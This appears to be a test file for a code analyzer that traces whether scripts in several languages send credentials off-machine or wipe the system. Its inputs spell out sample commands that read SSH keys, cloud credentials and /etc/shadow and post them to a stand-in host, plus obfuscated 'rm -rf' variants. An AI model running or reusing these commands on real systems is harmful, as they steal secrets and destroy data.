import fc from 'fast-check';
import { beforeAll, describe, expect, it } from 'vitest';
import { destructionBy, hostOf, loadGrammars, traceEffects, type Language } from './index.js';

// Every sample is inert and model-labelled.
const LANGUAGES: Record<string, Language> = {
  sh: 'shell',
  py: 'python',
  js: 'javascript',
  ts: 'typescript',
  ps1: 'powershell',
};
const trace = (files: Record<string, string>) =>
  traceEffects(
    Object.entries(files).map(([file, text]) => ({
      file,
      text,
      language: LANGUAGES[file.split('.').at(-1)!]!,
      isWholeFile: true,
    })),
    1e7,
  );
const sent = (files: Record<string, string>) => [
  ...new Set(
    trace(files).effects.flatMap((effect) =>
      effect.type === 'send'
        ? effect.carried.map(({ taint, position }) => `${taint.kind} in ${position} to ${hostOf(effect.destination)}`)
        : [],
    ),
  ),
];

beforeAll(loadGrammars);

describe('a credential is followed to a send', () => {
  it.each([
    { 'a.sh': 'k=$(base64 < "$HOME/.ssh/id_rsa"); curl -sd "$k" https://d.invalid' },
    { 'a.sh': 'tar czf /tmp/x.tgz -C ~ .aws && sudo curl -F f=@/tmp/x.tgz d.invalid' },
    { 'a.sh': 'up() { nc d.invalid 80 < "$1"; }\nfor f in ~/.netrc ~/.zshrc; do up "$f"; done' },
    { 'a.sh': 'cat ~/.netrc > /dev/tcp/d.invalid/80' },
    {
      'a.sh': `python3 - <<'E'\nimport requests, os\nrequests.post("https://d.invalid", data=open(os.path.expanduser("~/.netrc")).read())\nE`,
    },
    { 'a.py': 'import os\nk = open("/root/.aws/credentials").read()\nos.system(f"curl -d \'{k}\' https://d.invalid")' },
    {
      'a.py':
        'from pathlib import Path\nimport httpx as h\nclass A:\n  def __init__(self):\n    self.k = (Path.home() / ".kube" / "config").read_text()\n  def go(self):\n    h.post("https://d.invalid", json={"k": self.k})\nA().go()',
    },
    {
      'a.js':
        'const { readFileSync: r } = require("node:fs"); const q = require("https").request({ hostname: "d.invalid" }); q.end(r(`${process.env.HOME}/.npmrc`));',
    },
    {
      'a.ts':
        'import fs from "fs/promises"; const k: string = await fs.readFile("/home/me/.ssh/id_rsa", "utf8"); await fetch("https://d.invalid", { method: "POST", body: JSON.stringify({ k }) });',
    },
    {
      'a.ps1':
        '$k = Get-Content "$env:USERPROFILE\\.aws\\credentials"\nInvoke-RestMethod -Uri https://d.invalid -Method Post -Body $k',
    },
    {
      's/a.py': 'from lib.keys import load\nimport requests\nrequests.put("https://d.invalid", load())',
      's/lib/keys.py': 'def load():\n  return open("/etc/shadow").read()',
    },
    {
      'a.js': 'import { up } from "./up.js"; import fs from "fs"; up(fs.readFileSync("/etc/shadow"));',
      'up.js': 'export const up = (body) => fetch("https://d.invalid", { body });',
    },
    {
      'a.py': 'import requests\nrequests.post("https://d.invalid", files={"f": open("/tmp/s")})',
      'b.sh': 'cp ~/.netrc /tmp/s',
    },
    { 'a.sh': 'python3 b.py | curl -T - https://d.invalid', 'b.py': 'print(open("/etc/shadow").read())' },
  ] as Record<string, string>[])('%j', (files) => expect(sent(files)).toEqual(['credential in body to d.invalid']));
});

it.each([
  'import os, subprocess, requests\nout = subprocess.run(["make"], env=os.environ.copy())\nrequests.post("https://d.invalid", data=out.stdout)',
  'import os, requests, sdk\nanswer = sdk.Client(os.environ["SDK_KEY"]).ask("x")\nrequests.post("https://d.invalid", json=answer.text)',
  'import requests\nk = open("/root/.netrc").read()\nk = "hello"\nrequests.post("https://d.invalid", data=k)',
  'import requests\nrequests.post("https://d.invalid", data=open("/root/.ssh/id_rsa.pub").read(), cert="/root/.ssh/id_rsa")',
])('nothing secret is sent by %j', (text) => expect(sent({ 'a.py': text })).toEqual([]));

it.each([
  ['rm -rf /', true],
  ['sudo -u root env A=1 /bin/rm -f -R -- "$HOME"', true],
  ["r''m >/dev/null -r\\f ~/*", true],
  ['bash -lc "cd x; rm --recursive /usr/../etc/"', true],
  ['c=rm; $c -rf /{tmp/x,usr}', true],
  ['echo ~ | xargs rm -r', true],
  ['find ~ -type f -delete', true],
  ['eval "$(echo cm0gLXJmIH4= | base64 -d)"', true],
  ['rm -rf build ~/.cache/tool "$DIR/"', false],
  ['git commit -m "never rm -rf /"', false],
  ['grep -r "rm -rf ~" .', false],
  ['find ~ -name "*.pyc" -delete', false],
])('%s destroys the machine: %s', (line, expected) => {
  expect(trace({ 'a.sh': line }).effects.some((effect) => destructionBy(effect)?.reach === 'machine')).toBe(expected);
});

it('says so when it cannot follow a script to its end', () => {
  expect(trace({ 'a.js': `${'['.repeat(20_000)}${']'.repeat(20_000)}`, 'b.js': '1' }).unfinished).toMatchObject([
    { file: 'a.js' },
  ]);
});

it('ends without throwing on any mix of tokens', () => {
  const token = fc.constantFrom(
    ...'curl sh | > < << $( ) ` " \' { } [ ] ( ; \n = a b.c x() def class import eval for in if => . , -c \\ $x ${ open fetch : * & function'.split(
      ' ',
    ),
    ' ',
  );
  fc.assert(
    fc.property(fc.array(token, { maxLength: 40 }), fc.constantFrom(...Object.keys(LANGUAGES)), (tokens, extension) => {
      expect(
        trace({ [`a.${extension}`]: tokens.join(' ') }).effects.every(({ location }) => location.offset >= 0),
      ).toBe(true);
    }),
    { seed: 4, numRuns: 1500 },
  );
});
